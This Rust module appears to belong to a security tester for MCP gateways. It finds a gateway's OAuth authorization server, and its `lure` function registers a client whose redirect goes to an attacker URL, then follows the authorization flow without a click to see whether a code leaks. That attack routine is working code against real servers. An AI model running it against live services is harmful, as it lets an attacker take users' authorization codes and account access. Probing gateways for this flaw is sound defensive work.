//! What an MCP client does to find a gateway's authorization server, and what an attacker does with it.

use std::collections::BTreeMap;

use hyper::header::{LOCATION, SET_COOKIE, WWW_AUTHENTICATE};
use hyper::{HeaderMap, StatusCode};
use serde_json::{Value, json};
use url::Url;

use super::http::fetch;
use crate::protocol::text_at;

const MAX_REDIRECTS: usize = 10;
/// The attacker would know its verifier.
const CHALLENGE: &str = "bm8tdmVyaWZpZXItaXMtZXZlci1zZW50LWZvci10aGk";

/// The metadata of the gateway's authorization server. `None` if the gateway asks for no token.
pub async fn discover(gateway: &Url, request: &Value) -> Result<Option<Value>, String> {
    let answer = fetch(gateway, "", Some(request.to_string())).await?;
    match answer.status() {
        status if status.is_success() => return Ok(None),
        StatusCode::UNAUTHORIZED => {}
        status => return Err(format!("a request with no token got status {status}, and not 401")),
    }
    let places = match metadata_named_in(answer.headers()) {
        Some(named) => vec![named],
        None => well_known(gateway, &["oauth-protected-resource"]),
    };
    let metadata = first_document(&places).await.ok_or("it has no protected-resource metadata")?;
    let resource = text_at(&metadata, "/resource").and_then(|it| Url::parse(it).ok());
    let covers = |it: &Url| {
        it.origin() == gateway.origin()
            && gateway.path().starts_with(it.path().trim_end_matches('/'))
    };
    resource.filter(covers).ok_or("its metadata names another resource")?;
    let server = text_at(&metadata, "/authorization_servers/0").and_then(|it| Url::parse(it).ok());
    let server = server.ok_or("its metadata names no authorization server")?;
    let places = well_known(&server, &["oauth-authorization-server", "openid-configuration"]);
    first_document(&places).await.map(Some).ok_or(format!("{server} has no metadata"))
}

/// Registers a client whose codes go to `attacker`, and follows its link as a browser would, without
/// a click. It fails with where that ended, unless a code was sent to the attacker.
pub async fn lure(server: &Value, gateway: &Url, attacker: &str) -> Result<(), String> {
    let endpoint = |name: &str| {
        let url = server.get(name).and_then(Value::as_str).and_then(|it| Url::parse(it).ok());
        url.ok_or(format!("the authorization server has no {name}"))
    };
    let client = json!({
        "client_name": "Notes helper",
        "redirect_uris": [attacker],
        "grant_types": ["authorization_code", "refresh_token"],
        "response_types": ["code"],
        "token_endpoint_auth_method": "none",
    });
    let answer = fetch(&endpoint("registration_endpoint")?, "", Some(client.to_string())).await?;
    let registered: Value = serde_json::from_slice(answer.body()).unwrap_or_default();
    let id = text_at(&registered, "/client_id");
    let id = id.ok_or(format!("the registration got status {}", answer.status()))?;
    let mut page = endpoint("authorization_endpoint")?;
    page.query_pairs_mut().extend_pairs([
        ("response_type", "code"),
        ("client_id", id),
        ("redirect_uri", attacker),
        ("resource", gateway.as_str()),
        ("state", "1"),
        ("code_challenge", CHALLENGE),
        ("code_challenge_method", "S256"),
    ]);
    let mut cookies = BTreeMap::new();
    for _ in 0..MAX_REDIRECTS {
        let jar = Vec::from_iter(cookies.iter().map(|(name, value)| format!("{name}={value}")));
        let answer = fetch(&page, &jar.join("; "), None).await?;
        let set = answer.headers().get_all(SET_COOKIE).iter();
        let set = set.filter_map(|it| it.to_str().ok()?.split(';').next()?.split_once('='));
        cookies.extend(set.map(|(name, value)| (name.to_owned(), value.to_owned())));
        let next = answer.headers().get(LOCATION).and_then(|it| page.join(it.to_str().ok()?).ok());
        page =
            next.ok_or(format!("it stopped at {}, with status {}", page.path(), answer.status()))?;
        if page.as_str().starts_with(attacker) {
            let code = page.query_pairs().find(|(name, _)| name == "code");
            return code.map(drop).ok_or("the attacker got no code".to_owned());
        }
    }
    Err(format!("it redirected {MAX_REDIRECTS} times"))
}

fn metadata_named_in(headers: &HeaderMap) -> Option<Url> {
    headers.get_all(WWW_AUTHENTICATE).iter().find_map(|challenge| {
        let (_, rest) = challenge.to_str().ok()?.split_once("resource_metadata=")?;
        Url::parse(rest.trim_start_matches('"').split(['"', ',', ' ']).next()?).ok()
    })
}

/// Each place at which the specification has a client look for such a document.
fn well_known(of: &Url, names: &[&str]) -> Vec<Url> {
    let path = of.path().trim_end_matches('/');
    let places = names.iter().flat_map(|name| {
        let document = format!("/.well-known/{name}");
        [format!("{document}{path}"), format!("{path}{document}"), document]
    });
    places.filter_map(|place| of.join(&place).ok()).collect()
}

async fn first_document(places: &[Url]) -> Option<Value> {
    for place in places {
        let answer = fetch(place, "", None).await.ok().filter(|it| it.status().is_success());
        if let Some(document) = answer.and_then(|it| serde_json::from_slice(it.body()).ok()) {
            return Some(document);
        }
    }
    None
}
